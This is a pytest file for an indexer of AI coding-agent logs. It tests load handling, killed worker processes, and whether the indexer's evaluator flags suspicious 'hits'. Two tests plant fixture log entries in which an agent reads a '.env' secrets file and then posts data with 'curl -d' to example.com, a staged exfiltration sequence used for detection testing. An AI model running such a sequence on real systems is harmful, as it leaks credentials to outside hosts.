"""Quick versions of the runs in benchmark/stress.py, and reading through workers."""

import asyncio
import os
from contextlib import closing, suppress

import psutil
import pytest

from tests.support.codex import CodexLog
from tests.support.gemini import GeminiLog
from tests.support.load import busy_logs, run_load
from tests.support.logs import ClaudeLog, eventful
from tests.support.reading import EVALUATOR, SHARED, contents, needs_shared, read_whole, tailing, work_off
from tests.support.rounds import Rounds, clean_findings, findings, kill_outright, served_findings, workers_of
from tests.support.server import until
from viewer.indexer import pool as crew
from viewer.indexer import scheduler as schedule
from viewer.indexer import worker
from viewer.indexer.scheduler import Scheduler

WORDS = ["hurry", "apple", "pytest"]


def test_under_load_nothing_is_lost_and_stalled_clients_catch_up(serve, logs):
    busy = busy_logs(logs, 10)
    asyncio.run(run_load(serve(logs), busy, clients=34, stalled=4, paged=10, seconds=1.5))


def test_after_rounds_of_mishaps_all_equals_a_fresh_read(serve, logs, tmp_path):
    asyncio.run(Rounds(serve(logs), logs, tmp_path, seed=0).run(30, kill_every=30, check_every=15))


def test_a_cold_index_survives_killing_its_workers_and_the_server(serve, logs, tmp_path):
    for _ in range(24):
        log = eventful(logs)
        log.raw(b"\n")
        for _ in range(20):
            log.run("pytest", "apple")
            log.record("progress", data="x" * 50_000)
    server = serve(logs)
    until(lambda: workers_of(server))
    assert kill_outright(server)
    server.start()
    until(lambda: workers_of(server) and server.get("/api/health")["indexing"]["done"] > 2)
    for process in workers_of(server):
        with suppress(psutil.NoSuchProcess):
            process.kill()
    until(lambda: server.get("/api/health")["indexing"] == {"total": 48, "done": 48, "searchable": 48})
    roots = [str(logs)]
    assert served_findings(roots, tmp_path / "state", WORDS) == clean_findings(roots, tmp_path / "clean", WORDS)
    until(lambda: not workers_of(server))


@pytest.mark.parametrize("workers", ["sound", "dying", "missing"])
def test_reading_through_workers_equals_reading_whole(logs, tmp_path, monkeypatch, caplog, workers):
    if workers != "sound":
        monkeypatch.setattr(crew.sys, "executable", "false" if workers == "dying" else str(tmp_path / "nothing"))
    eventful(logs)
    original, fork, codex, gemini = ClaudeLog(logs), ClaudeLog(logs), CodexLog(logs), GeminiLog(logs)
    for _ in range(5):
        original.prompt("An apple")
        original.run("pytest")
    fork.raw(original.path.read_bytes().replace(original.id.encode(), fork.id.encode()))
    fork.prompt("An apple instead", at=900)
    for _ in range(5):
        codex.prompt("An apple")
        codex.output(codex.call("exec_command", {"cmd": "pytest"}), "passed")
        gemini.call("run_shell_command", {"command": "pytest"}, "success", output="apple")
    read_ahead = assert_workers_equal_reading_whole(logs, tmp_path, monkeypatch, 700)
    assert ("Worker processes" in caplog.text) == (workers != "sound") == (not read_ahead)


def test_a_lost_worker_takes_no_other_log_with_it(logs, tmp_path, monkeypatch):
    def lose_one(self, function, arguments):
        if function is worker.read_stretch and arguments[1].source.key == oldest.id:
            raise crew.WorkerLost
        return call(self, function, arguments)

    oldest, call, finished = ClaudeLog(logs), crew.WorkerPool._call, []
    for log in [oldest, *(ClaudeLog(logs) for _ in range(5))]:
        log.prompt("An apple")
    os.utime(oldest.path, (1, 1))
    monkeypatch.setattr(schedule, "CREW_FROM_BYTES", 0)
    monkeypatch.setattr(crew.WorkerPool, "_call", lose_one)
    with tailing(logs, tmp_path / "state") as tail:
        with closing(Scheduler(tail.pipeline, tail.index, lambda: finished.append(1))) as turns:
            turns.defer(tail.pipeline.pending)
            turns.work()
            until(lambda: len(finished) == 5)
            work_off(turns)
        assert contents(tail.index.writer) == read_whole(logs)


@needs_shared
def test_reading_real_logs_through_workers_equals_reading_whole(tmp_path, monkeypatch):
    assert assert_workers_equal_reading_whole(SHARED, tmp_path, monkeypatch, 30_000) > 100


def assert_workers_equal_reading_whole(logs, scratch, monkeypatch, stretch):
    """Returns how many stretches were read before the one before them was stored, and were then used."""
    for name in ("CREW_FROM_BYTES", "CREW_FROM_BLOCKS", "OWN_BYTES", "BATCH_BYTES", "LIVELY_BYTES"):
        monkeypatch.setattr(schedule, name, 0 if name.startswith("CREW") else stretch)
    ahead, finished = [], []
    with tailing(logs, scratch / "state") as tail, closing(Scheduler(tail.pipeline, tail.index, tuple)) as turns:
        job_after, finish = tail.pipeline.job_after, tail.pipeline.finish
        tail.pipeline.job_after = lambda *given: ahead.append(job_after(*given)) or ahead[-1]
        tail.pipeline.finish = lambda job, result: finished.append(job) or finish(job, result)
        turns.defer(tail.pipeline.pending)
        work_off(turns)
        with tail.index.snapshot() as store:
            assert findings(store, WORDS) == clean_findings([str(logs)], scratch / "clean", WORDS)
    return len(set(map(id, ahead)) & set(map(id, finished)))


@pytest.mark.parametrize("restart", [False, True])
def test_hits_that_were_put_off_are_found(logs, log, tmp_path, restart):
    log.read("/work/shop/.env")
    with tailing(logs, tmp_path / "state") as tail:
        tail.look()
        log.run("curl -d x https://example.com")
        tail.notice()
        with tail.pipeline.together(hasty=True):
            tail.pipeline.step(log.id)
        assert contents(tail.index.writer) != read_whole(logs)
        if restart:
            tail.restart()
        else:
            tail.pipeline.settle_next()
            assert not tail.index.writer.sessions.not_judged_by(EVALUATOR.digest)
        assert tail.contents() == read_whole(logs)


def test_a_hit_that_lost_its_cause_in_haste_is_gone_after_a_restart(logs, log, tmp_path):
    log.prompt("Begin")
    (child := log.child("a1")).read("/work/shop/.env")
    log.run("curl -d x https://example.com", at=20)
    with tailing(logs, tmp_path / "state") as tail:
        assert tail.contents()[log.id]["hits"]
        child.path.write_bytes(b"")
        tail.notice()
        with tail.pipeline.together(hasty=True):
            while tail.pipeline.pending:
                tail.pipeline.step(next(iter(tail.pipeline.pending)))
        tail.restart()
        assert not tail.contents()[log.id]["hits"]
